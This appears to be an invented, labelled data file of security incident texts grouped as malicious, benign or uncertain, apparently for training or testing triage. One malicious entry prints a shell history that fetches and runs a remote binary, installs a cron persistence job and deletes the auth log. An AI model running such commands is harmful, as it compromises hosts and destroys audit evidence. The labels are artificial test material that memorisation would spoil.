# Invented, model-labelled incident texts: a security inbox, team chat, provider notices and closing notes.
MALICIOUS:
  teams-support: "Got a Teams call from 'IT Support' after my inbox was flooded with signup mails. He had me open Quick Assist and ran some stuff. I now realise we have no one by that name. There's a new thing in my startup apps."
  vpn-no-mfa: "Timeline so far: 02:10 VPN login as svc_scan from 185.220.101.4 (account has no MFA). 02:25 RDP to DC01. 02:40 ntds.dit copied via ntdsutil. 03:05 archive uploaded to an external SFTP server. We've reset krbtgt twice."
  s3-note: 'the prod bucket is empty except for one file called warning.txt which says they have our data and want 2 BTC'
  wp-redirect: 'Customers tell us the shop sends them to a gambling site on mobile. I found an extra admin called wpsupp-user that we never added and a plugin folder full of base64 PHP.'
  github-token: "A developer's personal access token was used from an IP in Vietnam to clone all 212 private repos in 20 minutes. He was in the office at the time and says it wasn't him. Token revoked."
  atm-usb: "Cleaner found a small device plugged in between the keyboard and the reception PC. We opened it: it's a hardware keylogger with Wi-Fi and holds three weeks of typed passwords."
  sentinel-aitm: 'Incident 48213 | High | User clicked a link in a DocuSign-themed email, session cookie replayed from 45.9.148.0/24 four minutes later. New authenticator registered. 600 phishing mails sent internally from the mailbox. Classification: True Positive'
  linux-preload: "ps and ls don't show the process but it's there in /proc. /etc/ld.so.preload points at a library that isn't from any package, and the box keeps a connection open to a host in Romania on 8443."
  supplier-thread: "We paid 48,200 EUR on what we thought was our supplier's invoice. The supplier never got it. Looking at the thread, the last three mails came from a domain with one letter different and gave a new IBAN."
  ex-admin: 'Our old sysadmin, let go in March, got back in through a VPN account no one had disabled and deleted the mail server VM and its snapshots on Saturday.'
  pos-memory: "Card brand notified us we're the common point of purchase. Forensics found a RAM scraper on 14 tills writing track data to a hidden file and shipping it out by FTP nightly."
  firewall-config: 'The FortiGate has a super_admin account called forticloud-sync that none of us created. Logs show it downloaded the full config and added an SSL VPN user. Firmware is vulnerable to CVE-2024-55591.'
  history-paste: "root@web2:~# history\n  311  cd /tmp\n  312  wget http://198.51.100.77/x86 -O .k\n  313  chmod 777 .k; ./.k &\n  314  echo '* * * * * /tmp/.k' | crontab -\n  315  rm -f /var/log/auth.log"
  whatsapp-ceo: "I think I've been scammed. Someone on WhatsApp with the director's photo asked me to buy Apple gift cards for a client and I sent him the codes, £900 worth. The director knows nothing about it."
  signed-but-bad: "The installer is validly signed and came from the vendor's official site, but it drops a DLL that beacons to a C2 server and steals browser cookies. The vendor has confirmed its build server was breached."
  npm-postinstall: 'Version 3.4.1 of one of our dependencies runs a script at install time that reads ~/.npmrc and the AWS keys and POSTs them to a webhook. It ran on four CI runners yesterday.'
  oauth-app: "Eleven users consented to an app named 'PDF Viewer Pro' with Mail.Read and offline_access. The publisher is unverified, and the app has since pulled 30,000 messages from addresses in Russia."
  teacher-grades: 'A pupil watched a teacher type her password, logged in as her from home and changed his own marks in six subjects. He has admitted it.'
BENIGN:
  vuln-scan-waf: "WAF lit up with SQLi and XSS signatures at 22:00. Source 10.8.0.15 is the AppSec team's Burp box, and the scan was on the calendar. Nothing to do here."
  procdump-support: 'Procdump alert on SQL03: the DBA took a memory dump of sqlservr.exe for a Microsoft support case. Not lsass. I checked the command line and the case number with her. Closing.'
  holiday-login: "Risky sign-in for j.moreau from Portugal. Called him on his mobile, he's on holiday in Lisbon and was checking his mail. Same iPhone as always."
  bitlocker: "User panicked that her laptop was 'encrypted by hackers' because of a blue screen asking for a recovery key. It's just BitLocker after the BIOS update. Gave her the key from Intune, boots fine."
  big-upload: "DLP: 84 GB upload from MKT-07 to WeTransfer. It's the raw footage for the spring campaign going to our video agency, her manager knows and OK'd it."
  svc-lockout: 'svc_report locked out 40 times overnight. Its password was rotated yesterday and one scheduled task on APP4 still had the old one. Updated the task, no more failures.'
  dns-long: "The 'DNS tunnelling' detections are all lookups to sophosxl.net, which is how our antivirus does reputation checks. Added to the allowlist."
  temp-exe: 'Unsigned exe running from AppData on DEV-12 is a Go binary the dev compiled himself five minutes earlier. Source is in our GitLab. Not a threat.'
  new-da: '4728: m.okafor added to Domain Admins by a.lind. She joined the infra team this week, request RITM0048812 signed off by the head of IT.'
  newsletter: "Reported as phishing by 9 people. It really is from HR, they used a new survey tool and didn't tell anyone. Links go to our own tenant."
  slow-pc: "Ticket: 'I think I have a virus, PC is very slow.' Disk was 99% full of old Teams recordings. Full Defender scan found nothing. Freed 80 GB and it's fine now."
  log-cleared-image: 'Event 1102 on 30 new laptops at the same minute. They were all being imaged; the task sequence clears the logs as its last step before handover.'
  cert-beacon: "Looked into the periodic connections every 300 seconds from the meeting room TVs. They are checking for firmware at the manufacturer's update server. Harmless."
  mimikatz-doc: "AV hit for 'mimikatz' on the CISO's laptop was a PDF of conference slides. No executable, nothing ran. FP."
  files-missing: "All the files in Projects 'vanished' this morning. Audit log shows Tom dragged the folder into Archive by accident. Moved it back, nothing lost."
  traffic-spike: "Thought we were being DDoSed at 9am. Marketing had sent the sale email to 400k subscribers and didn't warn us. Real customers, orders are up."
  rmm-install: 'ScreenConnect appeared on all the branch PCs on Tuesday. Our MSP is moving to it from TeamViewer; they sent notice last month and the instance ID matches theirs.'
  cron-ok: "Dec  3 02:00:01 db1 CRON[2211]: (root) CMD (/usr/local/bin/pg_backup.sh)\nDec  3 02:14:40 db1 pg_backup: backup completed, 41 GB, exit code 0\nDec  3 02:15:02 db1 systemd[1]: logrotate.service: Deactivated successfully."
  vss-backup: 'Ransomware precursor alert (shadow copies deleted) on FS02. Parent process is the Veeam guest agent, which removes its own snapshot after each job. Happens every night at the same time.'
  hunt-nothing: 'Swept the estate for the Volt Typhoon indicators from the advisory. Zero hits across 90 days of EDR and proxy data. No evidence of compromise.'
UNCERTAIN:
  mouse-moved: 'My mouse moved by itself for a second this morning. Might be nothing?'
  ps-unknown: "Encoded PowerShell seen on HR-04 at 14:02. Haven't decoded it yet. User is out to lunch."
  pentest-maybe: "Kerberoasting from 10.1.4.77. There is supposed to be a pentest this month but I can't get hold of anyone to confirm the dates or their IPs."
  usb-leaver: "A sales rep plugged in a USB stick on her last day. We don't log file copies, so no way to say what, if anything, went on it."
  vendor-breach: 'Our payroll provider wrote to say they had a security incident and are still working out which customers are affected.'
  policy-question: 'What should staff do if they get ransomware on a home PC that they also use for work email?'
